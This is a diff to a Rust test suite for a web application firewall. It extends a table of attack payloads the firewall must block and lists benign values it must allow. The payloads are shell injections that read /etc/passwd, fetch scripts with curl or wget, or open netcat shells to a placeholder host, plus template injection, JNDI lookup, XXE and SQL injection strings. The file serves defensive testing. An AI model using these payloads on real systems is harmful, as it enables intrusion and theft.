@@ -21,7 +21,7 @@ const ATTACKS: [(&str, &[&str]); 8] = [
         "data://text/plain;base64,PD9waHAgcGhwaW5mbygpOw=="]),
     ("shi", &["192.0.2.1; cat /etc/passwd", "1;id", "a | whoami", "$(uname -a)", "`id`", "a && curl http://a.example/a.sh",
         "a || sleep 5", ";cat${IFS}/etc/passwd", "; w'h'oa\\mi", "a & ipconfig /all", "a;/bin/sh -i", "a | nc -e /bin/sh a.example 1",
-        ";{cat,/etc/passwd}"]),
+        ";{cat,/etc/passwd}", "192.0.2.1; cat flag.txt", "$(cat flag)", "a && wget a.example/a.sh", "a; nc a.example 4444"]),
     ("ssti", &["{{7*7}}", "${7*7}", "<%= 7*7 %>", "#{7*7}", "{{config.items()}}", "{{''.__class__.__mro__}}", "${jndi:ldap://a.example/a}",
         "${T(java.lang.Runtime).getRuntime()}", "%{(#_memberAccess=1)}", "<#assign a=\"b\"?new()>", "${${lower:j}ndi:dns://a.example}"]),
     ("xxe", &["<!DOCTYPE a [<!ENTITY b SYSTEM \"file:///etc/passwd\">]><a>&b;</a>", "<!DOCTYPE a SYSTEM \"http://a.example/a.dtd\"><a/>",
@@ -101,7 +101,7 @@ fn every_textbook_example_is_found_in_every_place() {
         .map(|(case, event)| format!("{case:?} {}", event["detections"]))
         .collect();
     assert!(missed.is_empty(), "{}", missed.join("\n"));
-    assert_eq!(expected.len(), 1204, "docs/tags.md gives this number");
+    assert_eq!(expected.len(), 1276, "docs/tags.md gives this number");
 }
 
 #[test]
@@ -114,6 +114,10 @@ fn ordinary_values_pass_in_every_place() {
         "rock & roll; cat and dog",
         "a < b and c > d",
         "name|id",
+        "filter=red",
+        "image/*, video/*",
+        "food & more https://a.example",
+        "https://a.example/?x=&id",
         "https://a.example/list.php?a=1&b=2",
         "Wait.../what?",
         "Dear {{name}}, you owe ${amount}",
@@ -130,6 +134,8 @@ fn ordinary_values_pass_in_every_place() {
     }
     let page = r#"<!DOCTYPE html PUBLIC "-//W3C//DTD XHTML 1.0//EN" "http://www.w3.org/TR/xhtml1/DTD/a.dtd"><html/>"#;
     assert_eq!(celwall.status(&typed("application/xml", page)), 200);
+    assert_eq!(celwall.status(&get("/cdn-cgi/image/onerror=redirect,style=modern/a.png")), 200);
+    assert_eq!(celwall.status(&typed("text/plain", r#"<?xml version="1.0" encoding="UTF-8"?><a/>"#)), 200);
     assert_eq!(celwall.status(&get("/").header("Accept", "*/*; q=0.8").header("If-None-Match", "\"1\", \"2\"")), 200);
 }
 
@@ -143,6 +149,9 @@ fn names_files_and_rare_headers_are_looked_at() {
         get("/").header("Accept-Language", "() { :; }; echo"),
         typed("multipart/form-data; boundary=b", upload),
         typed("application/json", r#"{"<script>": 1}"#),
+        typed("application/json", r#""\u003cscript\u003e""#),
+        typed("text/plain", r#"<?xml version="1.0"?><script/>"#),
+        get("/?a=a/*b*/union+select+1,2"),
         typed("image/png", r#"{"a": "1' or '1'='1"}"#),
         get(&format!("/?a={}'+or+'1'='1", "a.".repeat(4000))),
     ] {
@@ -152,20 +161,23 @@ fn names_files_and_rare_headers_are_looked_at() {
 
 #[test]
 fn an_exemption_covers_one_field_on_one_path_for_its_tags() {
-    let exemptions = "exemptions: [{path: /posts/*, field: [form.content, json.*.html], tags: [xss]}]\n";
+    let exemptions = "exemptions: [{path: /posts/*, field: [form.content, json.*.html], tags: [xss]}, {path: /caf%C3%A9, field: form.a}]\n";
     let (celwall, _origin) = Celwall::start(&(blocking(ALL) + exemptions));
     for (path, body, status) in [
         ("/posts/1", "content=<script>", 200),
         ("/posts/1", "content=<script>&title=<script>", 403),
         ("/posts/1", "content=1+or+1=1", 403),
         ("/posts/1?content=%3Cscript%3E", "", 403),
+        ("/caf%C3%A9", "a=<script>", 200),
         ("/comments", "content=<script>", 403),
         ("/posts/../comments", "content=<script>", 403),
     ] {
         assert_eq!(celwall.status(&post(path, body)), status, "{path} {body}");
     }
-    let editing = post("/posts/1", r#"{"post": {"html": "<script>"}}"#).header("Content-Type", "application/json");
-    assert_eq!(celwall.status(&editing), 200);
+    for label in ["application/json", "text/plain;charset=UTF-8"] {
+        let editing = post("/posts/1", r#"{"post": {"html": "<script>"}}"#).header("Content-Type", label);
+        assert_eq!(celwall.status(&editing), 200);
+    }
     assert_eq!(celwall.events(1)[0]["detections"], json!([{"tag": "xss", "field": "form.title"}]));
 }
 
